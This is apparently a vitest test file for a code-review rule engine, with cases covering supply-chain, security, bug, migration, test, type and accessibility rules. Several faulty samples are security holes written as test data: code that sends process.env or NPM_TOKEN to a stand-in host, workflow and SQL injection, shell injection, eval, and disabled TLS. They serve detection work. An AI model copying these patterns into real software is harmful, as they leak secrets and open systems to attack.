import { expect, it } from 'vitest';
import { rulesOf } from '../testing/review.js';

const WORKFLOW = '.github/workflows/a.yml';
const SQL = 'db/migrations/002_a.sql';
const steps = (on, ...items) =>
  `on: ${on}\njobs:\n  a:\n    steps:\n${items.map((item) => `      - ${item}\n`).join('')}`;
const go = (body) =>
  `package a\n\nfunc load() (int, error) { return 0, nil }\n\nfunc f(r *http.Request, name string) {\n${body}\n}\n`;
const CHECKOUT = '{ uses: actions/checkout@v5, with: { ref: "${{ github.event.pull_request.head.sha }}" } }';
const ENCODED = Buffer.from('some text that nobody can read in review, '.repeat(5)).toString('base64');

// The rule, a file, text that has the fault, and texts that only look like it.
const CASES = [
  [
    'supply-chain/install-script',
    'package.json',
    '{"scripts":{"preinstall":"node x.js"}}',
    '{"scripts":{"postinstall":"husky install","test":"curl x"}}',
  ],
  [
    'supply-chain/url-dependency',
    'package.json',
    '{"dependencies":{"a":"someone/a#main"}}',
    '{"repository":"https://a.example/a","dependencies":{"a":"npm:@b/c@1","b":"file:../b","c":"../c"}}',
  ],
  [
    'supply-chain/url-dependency',
    'requirements.txt',
    'a @ git+https://a.example/a',
    '# https://a.example\n--index-url https://a.example\na==1',
  ],
  [
    'supply-chain/encoded-string',
    'a.js',
    `const a = '${ENCODED}';`,
    `// ${ENCODED}\nconst a = 'data:image/png;base64,${ENCODED}';`,
  ],
  [
    'supply-chain/secret-sent',
    'a.js',
    "const body = JSON.stringify(process.env);\nfetch('https://a.example', { body });",
    "fetch('https://api.github.com', { headers: { a: process.env.GITHUB_TOKEN } });",
    'const { URL } = process.env;\nfetch(URL);',
  ],
  [
    'supply-chain/secret-sent',
    'a.py',
    'requests.post("https://a.example", data=os.environ["NPM_TOKEN"])',
    'requests.post(os.environ.get("URL"), data=os.environ["API_KEY"])',
  ],
  [
    'supply-chain/workflow-injection',
    WORKFLOW,
    steps('issues', 'run: echo ${{ github.event.issue.title }}'),
    steps(
      'issues',
      '{ run: "echo $T ${{ github.event.issue.number }}", env: { T: "${{ github.event.issue.title }}" } }',
      "run: echo ${{ contains(github.event.issue.title, 'x') }}",
    ),
  ],
  [
    'supply-chain/fork-code-with-secrets',
    WORKFLOW,
    steps('pull_request_target', CHECKOUT, 'run: npm test'),
    steps('pull_request', CHECKOUT, 'run: npm test'),
    steps('pull_request_target', 'uses: actions/checkout@v5', 'run: npm test'),
  ],
  [
    'security/sql-injection',
    'a.ts',
    `function f(db, name) { let q = "SELECT * FROM a WHERE b = '" + name + "'"; return db.query(q); }`,
    'function f(db, table, id: number) { db.query(`SELECT * FROM ${table} WHERE id = ${id}`); }',
    'function f(db, req) { db.query(`SELECT * FROM a LIMIT ${Number(req.query.n)}`); }',
  ],
  [
    'security/sql-injection',
    'a.py',
    'def f(c, name):\n    c.execute(f"SELECT * FROM a WHERE b = \'{name}\'")',
    'def f(c, name):\n    c.execute("SELECT * FROM a WHERE b = %s", (name,))',
  ],
  [
    'security/sql-injection',
    'a.go',
    go('q := fmt.Sprintf("SELECT * FROM a WHERE b = %s", r.FormValue("b"))\nrun(db.Query(q))'),
    go('run(db.Query("SELECT * FROM a WHERE b = ?", name))'),
  ],
  [
    'security/shell-injection',
    'a.js',
    "import { exec } from 'node:child_process';\nexport const f = (name) => exec(`ls ${name}`);",
    "import { execFile } from 'node:child_process';\nexport const f = (name, re) => [execFile('ls', [name]), re.exec(`a${name}`)];",
  ],
  [
    'security/shell-injection',
    'a.py',
    'def f(name):\n    subprocess.run("ls " + name, shell=True)',
    'def f(name):\n    os.system("ls " + shlex.quote(name))',
  ],
  [
    'security/eval',
    'a.py',
    'def f(text):\n    return eval(text)',
    'def f(model, text):\n    model.eval()\n    return ast.literal_eval(text)',
  ],
  [
    'security/html-injection',
    'a.js',
    'el.innerHTML = `<b>${location.hash}</b>`;',
    'export const f = (el, a) => { el.innerHTML = DOMPurify.sanitize(a); el.innerHTML = ""; };',
  ],
  [
    'security/tls-off',
    'a.js',
    'new Agent({ rejectUnauthorized: false });',
    'if (options.insecure) new Agent({ rejectUnauthorized: false });',
  ],
  ['security/tls-off', 'a.py', 'requests.get(url, verify=False)', 'image.load(verify=False)'],
  [
    'security/tls-off',
    'a.go',
    go('use(&tls.Config{InsecureSkipVerify: true})'),
    go('use(&tls.Config{InsecureSkipVerify: skip})'),
  ],
  [
    'security/electron',
    'a.js',
    'new BrowserWindow({ webPreferences: { contextIsolation: false } });',
    'new BrowserWindow({ webPreferences: { nodeIntegration: false } });',
  ],
  [
    'bugs/unawaited-callback',
    'a.js',
    'await ids.map(async (id) => save(id));',
    'await Promise.all(ids.map(async (id) => save(id)));',
  ],
  [
    'bugs/async-predicate',
    'a.js',
    'const ok = async (id) => id;\nexport const a = ids.filter(ok);',
    'export const a = async (ok) => ids.filter(ok);',
  ],
  [
    'bugs/unawaited-coroutine',
    'a.py',
    'async def save():\n    pass\nasync def f():\n    save()',
    'async def save():\n    pass\nasync def f():\n    await save()',
  ],
  ['bugs/identical-branches', 'a.py', 'if a:\n    f(1)\nelse:\n    f( 1 )', 'if a:\n    f("a b")\nelse:\n    f("ab")'],
  [
    'bugs/identical-operands',
    'a.js',
    'export const a = b.x === b.x;',
    'export const a = b !== b || next() === next() || c * c;',
  ],
  [
    'bugs/repeated-condition',
    'a.js',
    'if (a) f(); else if (b) g(); else if (a) h();',
    'if (eat()) f(); else if (eat()) g();',
  ],
  [
    'bugs/mutable-default',
    'a.py',
    'def f(a, b=[]):\n    b.append(a)',
    'def f(a, b=None, c=(), d=[]):\n    return len(d)',
  ],
  [
    'errors/swallowed',
    'a.js',
    'db.save(a).catch(() => {});',
    'try { a = JSON.parse(b); } catch {}\ntry { socket.close(); } catch {}',
  ],
  [
    'errors/swallowed',
    'a.py',
    'try:\n    charge(card)\nexcept Exception:\n    pass',
    'try:\n    charge(card)\nexcept AlreadyCharged:\n    pass',
    'try:\n    charge(card)\nexcept Exception:\n    pass  # Retried tonight.',
  ],
  [
    'errors/discarded-go-error',
    'a.go',
    go('n, _ := load()\nuse(n)'),
    go('n, _ := table[name]\n_ = file.Close()\nuse(n)'),
  ],
  [
    'migrations/destructive',
    SQL,
    'ALTER TABLE a\n  DROP b;',
    "-- DROP TABLE a;\nALTER TABLE a DROP CONSTRAINT b, ALTER c DROP NOT NULL;\nINSERT INTO a VALUES ('; DROP TABLE a');\n-- +goose Down\nDROP TABLE a;",
  ],
  [
    'migrations/destructive',
    'migrations/002_a.py',
    'def upgrade():\n    op.drop_column("a", "b")',
    'def downgrade():\n    op.drop_column("a", "b")',
  ],
  [
    'migrations/not-null-without-default',
    SQL,
    'ALTER TABLE a ADD COLUMN b NUMERIC(4, 2) NOT NULL;',
    'ALTER TABLE a ADD b INT NOT NULL DEFAULT 0;\nCREATE TABLE c (d INT NOT NULL);',
  ],
  [
    'migrations/not-null-without-default',
    'migrations/002_a.js',
    "export const up = (k) => k.schema.alterTable('a', (t) => { t.string('b').notNullable(); });",
    "export const up = (k) => k.schema.createTable('a', (t) => { t.string('b').notNullable(); });",
  ],
  ['tests/focused', 'a.test.js', "describe.only('a', () => {});", "query.only('a');"],
  [
    'tests/skipped',
    'test_a.py',
    '@pytest.mark.skip\ndef test_a():\n    assert f()',
    '@pytest.mark.skipif(WINDOWS)\ndef test_a():\n    assert f()',
  ],
  [
    'tests/no-assertion',
    'a.test.js',
    "it('adds', () => { add(1, 2); });",
    "const same = (a) => expect(a).toBe(1);\nit('adds', () => { same(add(1)); });\nit('does not throw', () => { add(); });",
  ],
  [
    'tests/no-assertion',
    'a_test.go',
    'package a\nfunc TestA(t *testing.T) {\nAdd(1)\n}\n',
    'package a\nfunc TestA(t *testing.T) {\nsame(t, Add(1))\n}\n',
  ],
  ['types/any', 'a.ts', 'export const a = (b: any) => b;', 'export type A<F extends (...all: any[]) => any> = F;'],
  ['types/ts-ignore', 'a.ts', '// @ts-ignore\nf();', "// Never use @ts-ignore.\nf('// @ts-ignore');"],
  [
    'leftovers/conflict-marker',
    'a.js',
    '<<<<<<< HEAD\na\n=======\nb\n>>>>>>> c\n',
    'f(`\n<<<<<<< HEAD\n=======\n>>>>>>> c\n`);',
  ],
  [
    'react/conditional-hook',
    'a.jsx',
    'const A = memo((p) => { const b = p.on && useB(); return <p />; });',
    'function A() { const b = useB() || 1; const f = () => { return 1; }; useC(); return <p />; }',
  ],
  [
    'react/missing-key',
    'a.jsx',
    'const A = () => <ul>{a.map((b) => { return <li>{b}</li>; })}</ul>;',
    'const A = () => <ul>{a.map((b) => <li key={b}><b /></li>)}</ul>;',
  ],
  [
    'a11y/image-text',
    'a.vue',
    '<template><img :src="a"></template>',
    '<template><!-- <img> --><img :src="a" :alt="b"></template>',
  ],
  [
    'a11y/control-name',
    'a.jsx',
    'const A = () => <button><CloseIcon /></button>;',
    'const A = () => <label>A<input /><button><Label /></button></label>;',
  ],
  [
    'a11y/keyboard',
    'a.jsx',
    'const A = () => <div onClick={open}>A</div>;',
    'const A = () => <div onClick={open} onKeyDown={key}><Card onClick={open} /></div>;',
  ],
];

it.each(CASES)('%s fires in %s, and not on its look-alikes', async (rule, path, faulty, ...clean) => {
  // The texts are fragments, and leave their names undefined.
  const options = { config: 'rules: { consistency/undefined-name: off }' };
  expect(await rulesOf({}, { [path]: faulty }, options)).toEqual([rule]);
  for (const text of clean) expect(await rulesOf({}, { [path]: text }, options)).toEqual([]);
});

it('flags an edit to a shipped migration, but not a new comment in it', async () => {
  const base = { [SQL]: 'CREATE TABLE a (b INT);\n' };
  expect(await rulesOf(base, { [SQL]: 'CREATE TABLE a (b TEXT);\n' })).toEqual(['migrations/edited-after-shipping']);
  expect(await rulesOf(base, { [SQL]: '-- Holds a.\nCREATE TABLE a (\n  b INT\n);\n' })).toEqual([]);
});
